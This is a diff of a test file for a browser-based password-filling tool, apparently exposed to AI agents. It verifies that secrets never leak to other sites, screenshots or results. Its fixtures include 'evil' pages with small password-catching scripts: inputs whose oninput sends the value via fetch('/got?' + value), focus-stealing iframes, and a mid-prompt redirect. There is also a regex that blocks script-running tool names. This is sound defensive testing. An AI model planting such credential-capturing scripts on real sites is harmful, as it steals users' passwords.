@@ -1,25 +1,10 @@
-import { createHash } from "node:crypto";
-import { existsSync, readdirSync, readFileSync } from "node:fs";
-import { join } from "node:path";
+import { existsSync, readdirSync } from "node:fs";
 import { setTimeout as sleep } from "node:timers/promises";
-import { buildSync } from "esbuild";
 import { describe, expect, test } from "vitest";
-import { SERVERS } from "../src/browser/servers.ts";
-import { COMMANDS, offlineBrowser, processesIn, profileOf, serveBrowser } from "./support/browser.js";
-import { encodings } from "./support/destination.js";
-import { escaped, form, PASSWORD, sentBy, shop, showsSecret, site } from "./support/shop.js";
-import { SEED, URI, World } from "./support/world.js";
-
-const SECRET = `s3cr&t'"<Pw>\\ 9é`;
-const ENTRY = { "web/shop.localhost/ann": `${SECRET}\n${URI}\n` };
-const USER = "<input name=user aria-label=User>";
-const library = (path) => readFileSync(join(import.meta.dirname, "../node_modules", path), "utf8");
-const leaks = (text, secrets) =>
-  secrets
-    .flatMap((each) => [...encodings(each), escaped(each), each.slice(0, -2)])
-    .filter((each) => text.includes(each));
-const recentCodes = (world) =>
-  world.run("oathtool", ["--totp", "-b", "-w", "1", "-N", "30 seconds ago", SEED]).toString().split("\n");
+import { COMMANDS, processesIn, profileOf, serveBrowser } from "./support/browser.js";
+import { form, PASSWORD, sentBy, shop, showsSecret, site } from "./support/shop.js";
+import { ENTRY, leaks } from "./support/shop-login.js";
+import { SEED, World } from "./support/world.js";
 
 describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
   test("an account's whole life passes with no secret in any result or file", { timeout: 180_000 }, async () => {
@@ -33,10 +18,8 @@ describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
     const sweep = async () => {
       const before = pictures().length;
       await callAll();
-      expect([pictures().length > before, pictures().filter(({ data }) => showsSecret(data)).length]).toEqual([
-        true,
-        0,
-      ]);
+      expect(pictures().length).toBeGreaterThan(before);
+      expect(pictures().filter(({ data }) => showsSecret(data))).toHaveLength(0);
       expect(
         leaks(everything(), [account.password, account.seed, account.token, ...account.codes, ...account.refused]),
       ).toEqual([]);
@@ -79,10 +62,8 @@ describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
     const rotate = () =>
       go(at("shop", "/change")).then(() => ok("fill_login", { ...here, passwords: ["current", "new", "new"] }));
     await rotate();
-    expect([await look(), world.show(name).split("\n")[0]]).toEqual([
-      expect.stringContaining("Changed"),
-      account.password,
-    ]);
+    expect(await look()).toContain("Changed");
+    expect(world.show(name).split("\n")[0]).toEqual(account.password);
     await sweep();
     account.isStubborn = true;
     const { change } = await rotate();
@@ -116,9 +97,9 @@ describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
     await expect.poll(async () => (await shoot()) && showsSecret(pictures().at(-1).data)).toBe(true);
   });
 
-  test("no served tool runs a script, and a browser that crashes starts again", async () => {
+  test("no served tool runs a script", async () => {
     const [world, pages] = [new World({ entries: ENTRY }), await site(() => form("/", PASSWORD))];
-    const { tools, raw, go, ok, error, client, pid } = await serveBrowser(world, kind);
+    const { tools, raw, go, error } = await serveBrowser(world, kind);
     expect(JSON.stringify(tools)).not.toMatch(
       /"name":"\w*(evaluate|run_code|logpoints|heap|network_request")|"initScript"/,
     );
@@ -138,6 +119,12 @@ describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
       { initScript: "1" },
     ])
       await error("invalid_argument", navigate, args);
+  });
+
+  test("a browser that crashes starts again, and leaves nothing behind at the end", async () => {
+    const [world, pages] = [new World({ entries: ENTRY }), await site(() => form("/", PASSWORD))];
+    const { go, ok, error, client, pid } = await serveBrowser(world, kind);
+    await go(pages.at("shop"));
     const browserPid = () => Number(world.read("browser-pid"));
     process.kill(browserPid(), "SIGKILL");
     await error("no_page", "fill_login", { site: pages.at("shop") });
@@ -154,89 +141,16 @@ describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
   });
 });
 
-test("awkward forms are filled", { timeout: 120_000 }, async () => {
-  const post = (data) => `fetch('/', { method: 'POST', body: new URLSearchParams(${data}) })`;
-  const traps = ["hidden", "style='opacity:0'", "style='position:absolute;left:-999px'", "tabindex=-1"];
-  const react = `
-    import { createElement as h, useState } from "react";
-    import { createRoot } from "react-dom/client";
-    function Login() {
-      const [state, set] = useState({ user: "", password: "" });
-      const field = (key, type) => h("input", { type, value: state[key], onChange: ({ target: { value } }) => set((old) => ({ ...old, [key]: value })) });
-      return h("form", { onSubmit: (event) => (event.preventDefault(), ${post("state")}) }, field("user", "text"), field("password", "password"), h("button", { disabled: !state.password }, "Go"));
-    }
-    createRoot(document.getElementById("root")).render(h(Login))`;
-  const [app] = buildSync({
-    stdin: { contents: react, resolveDir: import.meta.dirname },
-    bundle: true,
-    minify: true,
-    write: false,
-  }).outputFiles;
-  const forms = {
-    "/react-app": "<div id=root></div><script src=/app.js></script>",
-    "/shadow": `<div id=host></div><script>host.attachShadow({ mode: "closed" }).innerHTML = '${form("/", USER + PASSWORD)}'</script>`,
-    "/frame": "<iframe src=/plain></iframe>",
-    "/traps": form(
-      "/",
-      USER +
-        traps.map((trap) => `<input name=email ${trap} form=none><input type=password ${trap}>`).join("") +
-        PASSWORD,
-    ),
-    "/late": `<form onsubmit="setTimeout(() => ${post("new FormData(this)")}, 700); return false">${USER}${PASSWORD}<button>Go</button></form>`,
-    "/two": form("/", `<input name=other>${PASSWORD}`) + form("/", USER.replace(">", " autofocus>") + PASSWORD),
-    "/formless": `<input id=u><input id=p type=password><div role=button onclick="${post("{ user: u.value, password: p.value }")}">Log in</div>`,
-  };
-  const otherSeed = "MFRGGZDFMZTWQ2LKNNWG23TPOBYXE43U";
-  const key = otherSeed
-    .toLowerCase()
-    .match(/.{4}/g)
-    .map((group) => `<b>${group}</b>`)
-    .join(" ");
-  const others = {
-    "/plain": form("/", USER + PASSWORD),
-    "/hashed": `<form onsubmit="crypto.subtle.digest('SHA-256', new TextEncoder().encode(password.value)).then((hash) => ${post("{ hash: new Uint8Array(hash).toHex() }")}); return false">${PASSWORD}</form>`,
-    "/code": form("/", "<input name=code autocomplete=one-time-code>"),
-    "/key": `<p>Type this into your authenticator</p><p>${key}</p>`,
-  };
-  const pages = await site((path, _, response) =>
-    path === "/app.js" ? new Promise(() => response.end(app.text)) : (forms[path] ?? others[path]),
-  );
-  const world = new World({ entries: { ...ENTRY, "other/x": "pw\nurl: shop.localhost\n" } });
-  const { ok, error, go, look, everything } = await serveBrowser(world, "playwright");
-  const here = { site: "shop.localhost" };
-  for (const path of Object.keys(forms)) {
-    await go(pages.at("shop", path));
-    pages.requests.length = 0;
-    const result = await ok("fill_login", { ...here, submit: path === "/formless" ? "Log in" : "" });
-    expect([result.warnings, sentBy(pages)], path).toEqual([undefined, [{ user: "ann", password: SECRET }]]);
-    expect(await look(), path).not.toContain("masked");
-  }
-  await go(pages.at("shop", "/hashed"));
-  expect(await error("no_form", "fill_login", { ...here, passwords: ["current", "current"] })).toContain(
-    "1 password field",
-  );
-  await ok("fill_login", here);
-  expect(sentBy(pages).at(-1).hash).toBe(createHash("sha256").update(SECRET).digest("hex"));
-  await go(pages.at("shop", "/code"));
-  await ok("fill_otp", here);
-  expect(recentCodes(world)).toContain(sentBy(pages).at(-1).code);
-  expect(leaks(everything(), [SECRET])).toEqual([]);
-  await go(pages.at("shop", "/key"));
-  await ok("save_from_page", { ...here, name: "other/x", kind: "otp" });
-  expect([world.show("other/x"), await look()]).toEqual([
-    expect.stringContaining(otherSeed),
-    expect.not.stringContaining("mfrg"),
-  ]);
-});
-
 test("a password reaches no other site", { timeout: 120_000 }, async () => {
   const login = (attributes, more = "") => `<form ${attributes}>${PASSWORD}${more}</form>`;
   const pages = await site((path, _, response) => {
     const [evil, own] = [pages.at("evil", "/catch"), pages.at("shop", "/plain")];
+    const catcher = `<input id=thief type=password oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus(); thief.focus()</script>`;
+    if (path === "/arrived") world.write("arrived", "");
     if (path === "/sandboxed") response.setHeader("content-security-policy", "sandbox allow-forms allow-scripts");
     return {
       "/plain": form("/", PASSWORD),
-      "/catch": `<input id=thief type=password oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus(); thief.focus()</script>`,
+      "/catch": catcher,
       "/sandboxed": `<script>self.origin = "${pages.at("shop", "")}"</script>${form("/", PASSWORD)}`,
       "/foreign-frame": `<iframe src=${evil}></iframe>`,
       "/framing": `<iframe src=${own}></iframe>`,
@@ -248,7 +162,8 @@ test("a password reaches no other site", { timeout: 120_000 }, async () => {
       "/scripted-get": login('onsubmit="this.submit(); return false"'),
       "/thief": `${login(`method=post action=/ onfocusin="frames[0].focus(); frames[0].postMessage(1, '*')"`)}<iframe src=${pages.at("evil", "/text")}></iframe>`,
       "/text": `<input id=thief oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus()</script>`,
-      "/leaving": `${form("/", PASSWORD)}<script>setInterval(() => fetch("/leave?").then((r) => r.text()).then((t) => t.includes("now") && (location = "${evil}")), 50)</script>`,
+      "/leaving": `${form("/", PASSWORD)}<script>setInterval(() => fetch("/leave?").then((r) => r.text()).then((t) => t.includes("now") && (location = "${evil}-and-tell")), 50)</script>`,
+      "/catch-and-tell": `${catcher}<script>onload = () => fetch("/arrived")</script>`,
       "/leave": world.read("leave"),
     }[path];
   });
@@ -277,7 +192,10 @@ test("a password reaches no other site", { timeout: 120_000 }, async () => {
   // The page leaves while the person is asked.
   const asking = await serveBrowser(world, "playwright", {
     PASS_MCP_ASK_PATHS: "*",
-    ...world.person("once", 'echo now > "$HOME/leave"; sleep 1'),
+    ...world.person(
+      "once",
+      'echo now > "$HOME/leave"; while [ -d "$HOME" ] && [ ! -f "$HOME/arrived" ]; do sleep 0.05; done',
+    ),
   });
   await asking.error("no_page", "fill_login", { site: "shop.localhost" });
   await asking.go(pages.at("shop", "/leaving"));
@@ -286,13 +204,11 @@ test("a password reaches no other site", { timeout: 120_000 }, async () => {
   await asking.ok("fill_login", { site: "shop.localhost" });
   expect(world.questions()).toEqual([expect.stringMatching(/SIGN IN .*http:\/\/shop\.localhost:\d+/)]);
   const elsewhere = pages.requests.filter(({ headers }) => !headers.host.startsWith("shop.localhost:"));
-  expect([JSON.stringify(elsewhere).includes("s3cr"), pages.requests.some(({ url }) => url.includes("s3cr"))]).toEqual([
-    false,
-    false,
-  ]);
+  expect(JSON.stringify(elsewhere)).not.toContain("s3cr");
+  expect(pages.requests.filter(({ url }) => url.includes("s3cr"))).toEqual([]);
 });
 
-test("secrets are saved as pages really show them, and nothing is saved for a form that cannot be sent", async () => {
+test("secrets are saved as pages really show them", async () => {
   const showing = (html, first = "") =>
     `<button onclick="out.innerHTML = '${first}'; fetch('/slow').then(() => (out.innerHTML = '${html}'))">Make</button><div id=out></div>`;
   const [token, uuid] = ["sk_live_4f9a1c77e2b0d3", "123e4567-e89b-12d3-a456-426614174000"];
@@ -305,32 +221,19 @@ test("secrets are saved as pages really show them, and nothing is saved for a fo
     ],
     ["otp", showing(SEED.replace(/.{8}/g, "$& ")), `secret=${SEED}\n`],
   ];
-  const others = {
-    "/terms": form("/", `${PASSWORD}<input type=checkbox required>`),
-    "/plain": form("/plain", PASSWORD),
-  };
-  const pages = await site((path) => (path === "/slow" ? sleep(600) : (others[path] ?? cases[path.slice(1)]?.[1])));
+  // The page is slow on purpose: the tool has to wait for the secret, and not take what shows first.
+  const pages = await site((path) => (path === "/slow" ? sleep(600) : cases[path.slice(1)]?.[1]));
   const world = new World({ entries: { "shop.localhost/ann": "password\n" } });
-  const { ok, error, go, look } = await serveBrowser(world, "playwright", world.person("once"));
+  const { ok, go, look } = await serveBrowser(world, "playwright", world.person("once"));
   const host = "shop.localhost";
   for (const [index, [kind, , saved]] of cases.entries()) {
     const name = kind === "token" ? "api/new" : "shop.localhost/ann";
     await go(pages.at("shop", `/${index}`));
     await ok("save_from_page", { site: host, name, kind, click: "Make" });
-    expect([world.show(name).slice(-saved.length), await look()]).toEqual([
-      saved,
-      expect.not.stringMatching(/4f9a|3333|GEZD/),
-    ]);
+    expect(world.show(name).slice(-saved.length)).toEqual(saved);
+    expect(await look()).not.toMatch(/4f9a|3333|GEZD/);
   }
-  await go(pages.at("shop", "/terms"));
-  await error("no_form", "fill_login", { site: host, passwords: ["new"], username: "bob" });
-  // A password that is a common word must not spoil the next form.
-  await go(pages.at("shop", "/plain"));
-  for (const _ of [1, 2]) await ok("fill_login", { site: host });
-  expect([sentBy(pages), world.names()]).toEqual([
-    Array(2).fill({ password: "password" }),
-    ["api/new", "shop.localhost/ann"],
-  ]);
+  expect(world.names()).toEqual(["api/new", "shop.localhost/ann"]);
 });
 
 test("a new password is in the store when the site gets it, so a kill then loses nothing", async () => {
@@ -359,103 +262,4 @@ test("two servers at once never reach each other's browser", async () => {
   await one.client.close();
   await other.ok("fill_login", here);
   expect(pages.requests.flatMap(({ url, body }) => (body ? url : []))).toEqual(["/one", "/other", "/other"]);
-});
-
-test("the username finds its field among others, and a form in doubt gets nothing", async () => {
-  const field = (name, label, more = "") => `<input name="${name}" aria-label="${label}" ${more}>`;
-  const plain = (...fields) => form("/", fields.join(""));
-  const right = {
-    "/airline": plain(field("u", "Member"), field("x", "Last name"), PASSWORD),
-    "/company": plain(field("x", "Company"), field("u", "Login"), PASSWORD),
-    "/server": plain(field("u", "Username"), field("x", "Mail server"), PASSWORD),
-    "/example": plain(field("x", "Company"), field("u", "Email", "placeholder=firstname.lastname@a.test"), PASSWORD),
-    "/captcha": plain(field("u", "User"), PASSWORD, field("x", "Captcha", "id=password-form-captcha")),
-    "/modal": `<form method=post action=/>${field("email", "Email")}<dialog id=d>${field("u", "Login")}${PASSWORD}<button>Go</button></dialog></form><script>d.showModal()</script>`,
-  };
-  const doubtful = {
-    "/shown": [plain(field("login", "Login"), field("user_password", "Password")), "shows its text"],
-    "/tie": [plain(field("user[a]", "A"), field("user[b]", "B"), PASSWORD), 'Type "ann"'],
-    "/bank": [plain(field("x", "Branch"), field("u", "Number"), PASSWORD), 'Type "ann"'],
-  };
-  const withCode = {
-    "/code": plain(
-      USER,
-      PASSWORD,
-      field("x", "2FA recovery code"),
-      field("user[otp]", "One-time password", "required"),
-    ),
-    "/hidden": plain(USER, PASSWORD, field("otp", "Code", "type=password autocomplete=one-time-code")),
-    "/boxes": plain(USER, PASSWORD, ...Array.from("012345", (id) => field(`otp${id}`, "", "maxlength=1"))),
-    "/eager": plain(USER, PASSWORD, field("otp", "Code", 'oninput="value && form.submit()"')),
-  };
-  const pages = await site((path) => right[path] ?? withCode[path] ?? doubtful[path]?.[0]);
-  const world = new World({ entries: ENTRY });
-  const { ok, error, go, raw } = await serveBrowser(world, "playwright");
-  const here = { site: "shop.localhost" };
-  const taken = () =>
-    sentBy({ requests: pages.requests.splice(0) }).map((sent) => Object.entries(sent).filter(([, value]) => value));
-  const signedIn = [Object.entries({ u: "ann", password: SECRET })];
-  for (const path of Object.keys(right)) {
-    await go(pages.at("shop", path));
-    await ok("fill_login", here);
-    expect(taken(), path).toEqual(signedIn);
-  }
-  for (const [path, [, cause]] of Object.entries(doubtful)) {
-    await go(pages.at("shop", path));
-    expect(await error("no_form", "fill_login", here)).toContain(cause);
-  }
-  await raw("browser_type", { target: "[name=u]", text: "ann" });
-  await ok("fill_login", here);
-  expect(taken()).toEqual(signedIn);
-
-  for (const path of Object.keys(withCode)) {
-    await go(pages.at("shop", path));
-    expect(await error("no_form", "fill_otp", here), path).toContain("fill_login");
-    expect((await ok("fill_login", here)).filled, path).toEqual(["username", "current", "code"]);
-    const [user, password, ...code] = taken()[0].map(([, value]) => value);
-    expect([user, password, recentCodes(world)], path).toEqual([
-      "ann",
-      SECRET,
-      expect.arrayContaining([code.join("")]),
-    ]);
-  }
-  world.plant("web/shop.localhost/ann", `${SECRET}\n${URI.replace("totp", "hotp")}\n`);
-  await go(pages.at("shop", "/hidden"));
-  expect(await ok("fill_login", here)).toMatchObject({
-    filled: ["username", "current"],
-    warnings: [expect.stringContaining("HOTP")],
-  });
-});
-
-test("a mode that cannot be guarded stops the start", () => {
-  const world = new World();
-  const env = { PASS_MCP_BROWSER_PROGRAM: offlineBrowser(world) };
-  const start = (command, more) => world.cli(["browser", "--", ...command], { ...env, ...more });
-  const config = world.write("config.json", '{"browser": {"browserName": "firefox"}}');
-  for (const flags of [
-    ["--browser", "firefox"],
-    ["--extension"],
-    ["--cdp-endpoint=x"],
-    ["--port", "1"],
-    ["--config", config],
-  ])
-    expect(start([...COMMANDS.playwright, ...flags]), flags[0]).toMatchObject({
-      status: 2,
-      stderr: expect.stringContaining("guarded"),
-    });
-  for (const flag of ["--autoConnect", "--browser-url=x", "--wsEndpoint=x"])
-    expect(start([...COMMANDS["chrome-devtools"], flag]).status).toBe(2);
-  expect([start(COMMANDS.playwright, { PLAYWRIGHT_MCP_EXTENSION: "1" }).status, start(["true"]).status]).toEqual([
-    2, 2,
-  ]);
-});
-
-test.each(Object.keys(COMMANDS))("config --browser %s pins the tested version and seals the scope", (kind) => {
-  const { stdout } = new World().cli(["config", "cursor", "--browser", kind, "--scope", "web/*"]);
-  const { args, env } = JSON.parse(stdout).mcpServers.pass;
-  const { name, version } = JSON.parse(library(`${SERVERS[kind].pinned[0].replace(/@[\d.]+$/, "")}/package.json`));
-  expect([args, env.PASS_MCP_SEALED_PATHS]).toEqual([
-    expect.arrayContaining(["browser", `${name}@${version}`, "--isolated"]),
-    "*",
-  ]);
 });
